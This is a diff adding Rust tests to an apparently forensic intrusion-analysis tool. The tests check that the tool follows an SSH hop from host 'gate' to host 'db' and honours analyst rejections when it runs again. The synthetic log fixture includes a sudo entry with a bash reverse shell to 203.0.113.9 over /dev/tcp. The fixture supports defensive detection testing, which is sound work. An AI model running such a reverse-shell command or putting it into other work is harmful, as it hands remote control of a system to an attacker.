@@ -106,6 +106,54 @@ fn an_intrusion_is_followed_across_a_generated_fleet_and_down_to_its_records() {
     }
 }
 
+/// An intruder logs in to `gate` and goes on to `db`, and opens a reverse shell on each.
+fn two_linux_hosts(desk: &Desk) {
+    let line = |host: &str, time: &str, text: &str| format!("2025-03-03T{time}.000000+00:00 {host} {text}\n");
+    let shell = "sudo: deploy : TTY=pts/0 ; PWD=/ ; USER=root ; COMMAND=/usr/bin/bash -c bash -i >& /dev/tcp/203.0.113.9/443 0>&1";
+    let lease = line("gate", "08:00:00", "dhclient[5]: bound to 10.0.0.1 -- renewal in 900 seconds.");
+    desk.write("evidence/gate/var/log/syslog", lease);
+    for (host, source, hour) in [("gate", "203.0.113.9", "09"), ("db", "10.0.0.1", "10")] {
+        let accepted = format!("sshd[7]: Accepted password for deploy from {source} port 50000 ssh2");
+        let log =
+            line(host, &format!("{hour}:00:00"), &accepted) + &line(host, &format!("{hour}:01:00"), shell);
+        desk.write(&format!("evidence/{host}/var/log/auth.log"), log);
+    }
+}
+
+#[test]
+fn one_case_of_several_hosts_has_the_fleets_hops() {
+    let desk = Desk::new();
+    two_linux_hosts(&desk);
+    desk.agent(&["analyze", "--evidence", "evidence", "--out", "run"]).ok();
+    let answer: Value =
+        serde_json::from_str(&desk.agent(&["call", "get_incidents", "{}", "run"]).ok()).unwrap();
+    let hops = &answer["groups"][0]["hops"];
+    assert_eq!(
+        ["from", "to", "account", "way"].map(|key| column(hops, key)),
+        [["gate"], ["db"], ["deploy"], ["ssh"]]
+    );
+}
+
+#[test]
+fn a_rerun_leaves_out_what_an_analyst_rejected_in_a_hosts_run() {
+    let desk = Desk::new();
+    two_linux_hosts(&desk);
+    assert!(run(&desk, &[]).ok().contains("The intrusion moved from “gate” to “db”"));
+    let path = &desk.json("fleet/correlations/0001/fleet.json")["paths"][0];
+    assert_eq!(path["entry"]["from"], "203.0.113.9");
+
+    let own_run = run_of(&desk, "0001", "db");
+    let ids = column(&desk.json(&format!("{own_run}/findings.json"))["findings"], "id");
+    assert!(ids.iter().any(|id| path["steps"][0]["target_finding"] == **id));
+    for id in &ids {
+        desk.agent(&["review", "reject", id, &own_run, "--analyst", "Pat", "--note", "A drill."]).ok();
+    }
+    assert!(run(&desk, &[]).ok().contains("Hosts: 0 analyzed, 2 unchanged"));
+    let report = desk.json("fleet/correlations/0002/fleet.json");
+    assert_eq!([&report["paths"], &report["findings"]], [&json!([]); 2]);
+    assert_eq!(column(&report["hosts"], "verdict"), ["compromised", "nothing_found"]);
+}
+
 #[test]
 #[ignore = "needs a release build in DART_BIN, or several minutes"]
 fn two_hundred_hosts_give_the_path_and_no_alert_elsewhere() {
